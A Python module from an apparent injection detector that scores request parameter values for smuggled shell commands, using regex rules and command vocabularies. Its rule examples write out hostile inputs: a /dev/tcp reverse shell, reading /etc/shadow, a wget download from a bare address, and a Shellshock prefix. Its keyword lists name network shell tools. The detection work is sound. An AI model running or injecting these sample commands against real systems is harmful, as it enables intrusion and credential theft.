"""Shell commands: after a separator that ends the command that a value was meant for, or as the whole value.

Many commands are also words, so a command counts only if what follows it is what a shell would be given.
"""

from zeekml.features.injection import names
from zeekml.features.injection.findings import CERTAIN, CLEAR, DOUBTFUL, LIKELY, NOTHING, Finding
from zeekml.features.injection.prefilter import vocabulary, words_of
from zeekml.features.injection.rules import Rule, Rules, any_of, verbose

_TELLING_ALONE = any_of("whoami uname ifconfig ipconfig systeminfo netstat tasklist")
_WORDS_ALONE = any_of("id ls dir pwd")
_WITH_ARGUMENTS = any_of("""
    awk base64 bash bitsadmin busybox cat cd certutil chmod chown cmd cp crontab cscript curl del dig dir echo env expr
    find ftp ftpget grep head hostname id ifconfig ipconfig kill killall ls mkdir mkfifo more mshta mv nc ncat netcat
    netsh netstat nohup nslookup perl php ping pkill powershell printf ps pwsh python python2 python3 reg regsvr32 rm
    ruby rundll32 schtasks sh socat sudo tac tail tar taskkill tasklist telnet telnetd tftp touch type uname useradd
    wget whoami wmic zsh""")
_FOLDER = r"(?: (?: /usr )? (?: /local )? /s?bin/ | c:\\windows\\system32\\ )"
_END = r"(?= \s{0,4} (?: $ | [;|&`)\#\n'\"\x00] | \d?> ) )"
_ARGUMENT = r"""(?:
    --?[a-z]                                    # an option
  | ["']? (?: /[a-z*] | /(?:\s|$|;) | \.{1,2}/ | ~/ | [a-z]:(?:[\\/]|\s|$) | \$[({a-z] | ` )     # a path or a variable
  | ["']? (?: https? | t?ftp ) ://
  | \d{1,3} \. \d{1,3} \. \d{1,3} \. \d
  | (?: 777 | 755 | \+x ) \s
)"""
_UNMISTAKABLE = rf"""(?:
    {_TELLING_ALONE} (?: \.exe )? {_END}
  | {_FOLDER} [a-z]{{2,12}} \b
  | {_WITH_ARGUMENTS} (?: \.exe )? \s{{1,4}} {_ARGUMENT}
  | (?: ping | nslookup | dig | curl | wget ) \s{{1,4}} [\w-]{{1,63}} \. [\w.-]{{2,100}} (?: / | {_END} )
  | (?: cat | tac | type | rm | touch ) \s{{1,4}} [\w*-]{{1,40}} \. [a-z*]{{1,4}} {_END}
  | net1? \s{{1,4}} (?: user | localgroup | view | share ) (?: {_END} | \s [^/]{{0,60}} /[ad] )
  | (?: sleep \s{{1,4}} \d{{1,3}} | ps \s aux ) {_END}
  | echo \s [^>|;\n]{{0,200}} (?: > \s? [\w/.]{{1,80}} [./] \w | \| \s? (?: base64 | md5sum | (?:ba)?sh ) \b )
)"""
_SEPARATOR = r"; | \| | \n | ` | && | \$\( | &(?=\s) | &(?<=[\s'\"]&)"

_COMMANDS = vocabulary(f"{_TELLING_ALONE} {_WORDS_ALONE} {_WITH_ARGUMENTS} net sleep bin sbin windows")
_AFTER_SEPARATOR = verbose(rf"(?: {_SEPARATOR} | & ) \s{{0,4}} {_UNMISTAKABLE}")
_WORD_AFTER_SEPARATOR = verbose(rf"""
    (?: [^a-z]{{0,40}} | [a-z] \W{{0,3}} | \S{{1,60}} \.[a-z]{{2,4}} \W{{0,3}} )    # unlike the "name" of "name|id"
    (?: {_SEPARATOR} ) \s? (?: {_WORDS_ALONE} [\s;|&`)\#'\"]{{0,4}} $ | echo \s [\w$'\"] )
""")
_SUBSTITUTED_WORD = verbose(rf"[^\s`]{{0,40}} \$\( {_WORDS_ALONE} \) (?! / )")
_PROSE_OR_SCRIPT = verbose(r"""
    # An injection has only a stand-in for the expected value before it, such as an address.
    \s* (?: [^\s\d;|&'"] \S* \s+ ['"(]? [^\s;|&'"()] | \d+ \.? \s [a-z]{2} | \#! | `` | \| .* \| )
""")
_MARKDOWN_GOES_ON = verbose(r"[^`]* (?: `` | ` [.,:]? \s+ [a-z(] )")
_WHOLE_VALUE = verbose(rf"[\s'\"]{{0,3}} {_UNMISTAKABLE}")
_WHOLE_VALUE_FOR_A_SHELL = verbose(rf"\s? (?: {_WORDS_ALONE} \s? $ | echo \s \S )")
_LOOKS_AROUND = verbose(r"""
    [\s'"]{0,3} (?: whoami \W{0,3} $ | uname \s -a \s? $ | net \s user \s? $ | ipconfig \s /all $
                  | ping (?: \.exe )? \s -[nc] \s \d+ \s 127\.0\.0\.1 | dir \s c: [\\/]? \W{0,3} $ )
""")
_SPACE_IN_DISGUISE = verbose(r"\$\{ifs\} | \$ifs (?: \$\d )? | \+")
_EMPTY_IN_A_WORD = verbose(r"(?<=[a-z]) (?: '' | \"\" | \$@ | \^ ) (?=[a-z])")

RULES = Rules(
    Rule("command", CERTAIN, example="() { :; }; echo", clues="()", pattern=r"""
        (?: ^ | = ) \s? \(\) \s{1,4} \{ [^}]{0,40} ; \s{0,4} \} \s{0,4} [;>]      # Shellshock
    """),
    Rule("command", CLEAR, example="bash -i >& /dev/tcp/192.0.2.1/9", clues="/dev/tcp/ /dev/udp/", pattern=r"""
        [<>&] \s? /dev/ (?: tcp | udp ) / \w
    """),
    Rule("command", CLEAR, example="cat${ifs}x", clues="${ifs $ifs", pattern=r"[a-z] \$ \{? ifs [}$/]"),
    Rule("command", CLEAR, example='<!--#exec cmd="x"-->', clues="<!--#", pattern=r"""
        <!--\# \s? exec \s (?: cmd | cgi )                                      # a server-side include
    """),
    Rule("command", CLEAR, example="a b; cat /etc/shadow", clues="/etc/", pattern=r"""
        (?: [;|&] | \$\( ) \s{0,4} (?: /bin/ )? cat \s{1,4} /etc/ (?: passwd | shadow )
    """),
    Rule("command", CLEAR, example="cd /tmp; wget http://192.0.2.1/x", clues="wget curl tftp", pattern=r"""
        # A download from a bare address, as one of several commands
        [;|&`(] \s{0,4} (?: /bin/ )? (?: busybox \s )? (?: wget | curl | tftp ) \s [^;|&\n]{0,60}
        (?<! [\w.] ) (?! 127\. ) \d{1,3} \. \d{1,3} \. \d{1,3} \. \d{1,3} [^;|&\n]{0,200}
        (?: $ | [`)] | [;|&]{1,2} \s{0,4} (?: chmod | sh | bash | \./ | /tmp ) )
    """),
)  # fmt: skip


def command_in(name: str, text: str) -> Finding:
    """``name`` is the parameter's."""
    if "$" in text or "+" in text:
        text = _SPACE_IN_DISGUISE.sub(" ", text)
    if "^" in text or "''" in text or '""' in text or "$@" in text:
        text = _EMPTY_IN_A_WORD.sub("", text)
    if _COMMANDS.isdisjoint(words_of(text)):
        return NOTHING
    score = max(_after_separator(text), _as_whole_value(name, text))
    return Finding(score, "command") if score else NOTHING


def _after_separator(text: str) -> float:
    if command := _AFTER_SEPARATOR.search(text):
        before, after = text[: command.start()], text[command.end() :]
        is_markdown = command[0][0] in "`\n" and _MARKDOWN_GOES_ON.match(after)
        return DOUBTFUL if is_markdown or _PROSE_OR_SCRIPT.match(before) else CLEAR
    if _SUBSTITUTED_WORD.match(text):
        return CLEAR
    return LIKELY if _WORD_AFTER_SEPARATOR.match(text) else 0.0


def _as_whole_value(name: str, text: str) -> float:
    looks_around, is_command = _LOOKS_AROUND.match(text), _WHOLE_VALUE.match(text)
    if names.FOR_COMMANDS.fullmatch(name):
        return CLEAR if looks_around or is_command else LIKELY if _WHOLE_VALUE_FOR_A_SHELL.match(text) else 0.0
    if looks_around and not (text.isalpha() and names.FOR_WORDS.fullmatch(name)):
        return LIKELY
    if is_command:
        return LIKELY if names.MEANINGLESS.fullmatch(name) and not text.isalpha() else DOUBTFUL
    return 0.0
